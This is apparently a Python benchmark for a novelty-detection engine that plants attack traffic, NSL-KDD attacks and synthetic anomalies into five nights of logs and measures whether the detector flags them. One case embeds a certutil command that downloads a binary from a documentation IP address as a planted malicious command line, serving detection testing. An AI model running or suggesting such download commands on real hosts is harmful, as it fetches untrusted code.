"""Whether planted rows are found as one novelty, and known again: python -m benchmarks.novelty

Each table is cut at random into five nights. Rows are added to the fourth and, once their novelty has been
judged malicious, others of their kind to the fifth.
"""

from collections.abc import Iterator
from dataclasses import replace
from typing import Any, NamedTuple

import numpy as np
import polars as pl

from benchmarks.engines import data_folder
from benchmarks.in_process import Nights
from benchmarks.speed.timing import print_table
from benchmarks.synthetic import gaussian_clusters, log_lines
from shark_engine.job.outcome import Outcome
from shark_engine.tables import Table, from_frame, read_table

NIGHTS = 5
#: The night, counted from 0, in which rows are first planted. More are planted in the next and last.
FIRST_PLANTED_NIGHT = 3


class Case(NamedTuple):
    name: str
    table: Table  # the ordinary rows of all the nights
    planted: pl.DataFrame  # the rows from which the planted ones are drawn
    planted_per_night: int
    fields: dict[str, Any] = {}  # noqa: RUF012


def cases() -> Iterator[Case]:
    yield from _flow_cases()
    yield from _kdd_cases()
    yield _gaussian_case()
    yield _command_line_case()
    yield _message_case()


def _flow_cases() -> Iterator[Case]:
    server = read_table(data_folder() / "events/ctu_normal40_mixed.conn.log")
    office = read_table(data_folder() / "security/ctu_sme11_conn.log.labeled")
    tool = office.frame.filter(pl.col("label") == "Malicious")
    yield Case("A remote-access tool on an exposed server", server, tool, 25)

    query = server.frame.filter(pl.col("id.resp_p") == 53).head(1)
    tunnel = pl.concat([query] * 60).with_columns(
        pl.Series(name, np.random.default_rng(0).integers(low, 2 * low, 60))
        for name, low in (("orig_bytes", 40_000), ("orig_ip_bytes", 50_000), ("orig_pkts", 200))
    )
    yield Case("Large queries to a known port there", server, tunnel, 25)

    busy_server = replace(server, frame=_resampled_with_jitter(server.frame, NIGHTS * 50_000))
    yield Case("The tool in 50,000 flows", busy_server, tool, 40)


def _resampled_with_jitter(frame: pl.DataFrame, rows: int) -> pl.DataFrame:
    jitter = np.random.default_rng(0).lognormal(0, 0.2, rows)
    return frame.sample(rows, with_replacement=True, seed=0).with_columns(pl.col("duration") * jitter)


def _kdd_cases() -> Iterator[Case]:
    kdd = read_table(data_folder() / "security/nslkdd_KDDTrain+_20Percent.txt")
    normal = replace(kdd, frame=kdd.frame.filter(pl.col("column_42") == "normal"))
    for attack in ("smurf", "teardrop", "back"):
        rows = kdd.frame.filter(pl.col("column_42") == attack)
        yield Case(f"NSL-KDD's {attack}", normal, rows, 25, {"ignore": ["column_42", "column_43"]})


def _gaussian_case() -> Case:
    values, truth = gaussian_clusters(252_000, 20, 8, 10)
    values[truth == 0, :4] += 6
    frame = pl.DataFrame(values)
    ordinary = from_frame(frame.filter(truth > 0))
    return Case("A distant Gaussian cluster in 44,000 rows", ordinary, frame.filter(truth == 0), 40)


def _command_line_case() -> Case:
    processes = read_table(data_folder() / "events/processes_on_host.csv")
    shells = processes.frame.filter(pl.col("NewProcessName").str.ends_with("cmd.exe")).head(10)
    command = "cmd /c certutil -urlcache -split -f http://203.0.113.7/a.bin C:\\Users\\Public\\a.bin"
    return Case("A new command line", processes, shells.with_columns(CommandLine=pl.lit(command)), 5)


def _message_case() -> Case:
    lines, kinds = log_lines(25_000)
    messages = lines.to_frame()
    ordinary = from_frame(messages.filter(kinds != 20))
    return Case("A new kind of message", ordinary, messages.filter(kinds == 20), 10)


def _planted_in(night: int, planted: pl.DataFrame, count: int) -> pl.DataFrame:
    if night < FIRST_PLANTED_NIGHT:
        return planted.clear()
    if night == FIRST_PLANTED_NIGHT:
        return planted.head(count)
    return planted.tail(count)


def _judge_best_novelty(nights: Nights, outcome: Outcome, planted_labels: pl.DataFrame) -> dict[str, int]:
    """Judge the novelty with the most planted rows to be malicious, and return its figures."""
    novelties = outcome.result.novelties
    counts = [int((planted_labels["novelty"] == novelty.key).sum()) for novelty in novelties]
    best = int(np.argmax(counts))
    nights.judge(novelties[best].key, "malicious")
    return {"Rank": best + 1, "In it": counts[best], "Others in it": novelties[best].size - counts[best]}


def trial(case: Case, seed: int = 0) -> dict[str, Any]:
    """Run the five nights, and return the case's row of the table."""
    frame = case.table.frame
    night_of_row = np.random.default_rng(seed).integers(NIGHTS, size=frame.height)
    shared_columns = [name for name in frame.columns if name in case.planted]
    planted = case.planted[shared_columns].sample(fraction=1, shuffle=True, seed=seed)
    nights = Nights(**case.fields)
    best_novelty = {"Rank": 0, "In it": 0, "Others in it": 0}
    novel_shares = []
    for night in range(NIGHTS):
        ordinary = frame.filter(night_of_row == night)
        added = _planted_in(night, planted, case.planted_per_night)
        outcome = nights.run(replace(case.table, frame=pl.concat([ordinary, added], how="diagonal_relaxed")))
        ordinary_labels = outcome.labels[: ordinary.height]
        planted_labels = outcome.labels[ordinary.height :]
        novel_shares.append(ordinary_labels["novelty"].count() / ordinary.height)
        if night == FIRST_PLANTED_NIGHT and outcome.result.novelties:
            best_novelty = _judge_best_novelty(nights, outcome, planted_labels)
    return {
        "Planted": f"{case.name}, {case.planted_per_night}",
        **best_novelty,
        "Named next night": int((planted_labels["verdict"] == "malicious").sum()),
        "Others named": int((ordinary_labels["verdict"] == "malicious").sum()),
        "Most of a night's other rows novel": round(max(novel_shares), 4),
    }


if __name__ == "__main__":
    print_table(trial(case) for case in cases())
